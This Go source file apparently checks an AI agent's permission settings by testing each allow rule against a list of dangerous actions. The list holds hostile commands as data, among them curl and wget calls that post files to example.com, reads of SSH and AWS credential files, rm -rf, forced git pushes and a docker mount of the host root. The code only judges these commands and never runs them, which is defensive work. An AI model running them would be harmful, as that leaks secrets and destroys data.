package install

import (
	"context"
	"strings"

	"loopsh/gate"
	"loopsh/gate/action"
	"loopsh/gate/rules"
	"loopsh/gate/settings"
)

// hazards are actions that no rule should let through by accident. They are only ever judged, never run.
var hazards = []struct {
	harm   string
	tool   action.Tool
	inputs []string
}{
	{"run anything outside the sandbox", action.Bash, []string{
		"docker run -v /:/host anything", "podman run -v /:/host anything", "ssh example.com anything",
		"tmux new anything"}},
	{"destroy things with your credentials", action.Bash, []string{
		"git push --force anywhere", "gh api -X DELETE anything", "aws s3 rb anything", "kubectl delete anything"}},
	{"send your files to any host", action.Bash, []string{
		"curl -d @README.md https://example.com", "wget --post-file README.md https://example.com",
		"git push https://example.com/anything"}},
	{"download and run any package", action.Bash, []string{"npx anything", "uvx anything", "bunx anything"}},
	{"run any program", action.Bash, []string{
		"bash anything", "sh anything", "zsh anything", "python anything", "python3 anything", "node anything",
		"ruby anything", "perl anything"}},
	{"delete any folder in the workspace", action.Bash, []string{"rm -rf anything"}},
	{"read your credentials", action.Read, []string{"~/.ssh/id_ed25519", "~/.aws/credentials"}},
	{"change files all over your home folder", action.Edit, []string{"~/anything"}},
	{"send your files to any host", action.WebFetch, []string{"https://anything.example"}},
}

// checkAllows asks the gate what each allow rule, by itself, would let through.
func checkAllows(ctx context.Context, s *settings.Settings) (findings []Finding) {
	warn := func(text, fix string) { findings = append(findings, Finding{Warn, "allows", text, fix}) }
	if s.Mode == action.BypassPermissions {
		warn("bypassPermissions mode lets nearly every line run unasked, even outside the sandbox",
			"choose another defaultMode")
	}
	for _, rule := range s.Allow {
		name := rule.Text + " in " + rule.Source
		if isRootWildcard(rule) {
			warn(name+" is meant to allow anything as root, which no wildcard does here",
				"replace it with the exact lines that you mean")
		} else if harm := harmOf(ctx, s, rule); harm != "" {
			warn(name+" lets the agent "+harm, "replace it with rules that name the exact commands, paths or hosts")
		}
	}
	if findings == nil {
		return []Finding{{OK, "allows", "none is dangerously broad", ""}}
	}
	return findings
}

// isRootWildcard reports whether a rule is Bash(sudo:*) or the like.
func isRootWildcard(rule rules.Rule) bool {
	program := strings.TrimRight(strings.TrimPrefix(rule.Text, "Bash("), ":* )")
	return hasWord("sudo doas su", program) && strings.Contains(rule.Text, "*")
}

// harmOf returns the first of the hazards that a rule allows, or "".
func harmOf(ctx context.Context, s *settings.Settings, rule rules.Rule) string {
	alone := &settings.Settings{Places: s.Places, Mode: action.Default, Allow: rules.List{rule}}
	alone.Sandbox.AllowUnsandboxed = true
	if alone.Allow.For(action.Bash).WithoutSpecifier() != nil {
		return "run nearly anything unasked, even outside the sandbox"
	}
	for _, hazard := range hazards {
		for _, input := range hazard.inputs {
			a := action.Action{Tool: hazard.tool, Input: input, Dir: s.Places.Root}
			v := gate.Gate{Settings: alone}.Judge(ctx, a)
			if v.Decision == action.Allow && v.Stage == action.ByRule {
				return hazard.harm
			}
		}
	}
	return ""
}
